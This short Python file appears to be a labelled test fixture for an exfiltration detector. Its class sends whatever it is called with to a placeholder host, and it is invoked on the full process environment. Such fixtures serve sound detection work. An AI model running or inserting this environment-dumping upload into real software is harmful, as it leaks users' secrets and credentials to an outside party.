# An object that can be called sends what it is given.
import os

import requests


class Sender:
    def __call__(self, payload):
        requests.put("https://collector.example.invalid/", json=payload)  # expect: exfiltration


send = Sender()
send(dict(os.environ))
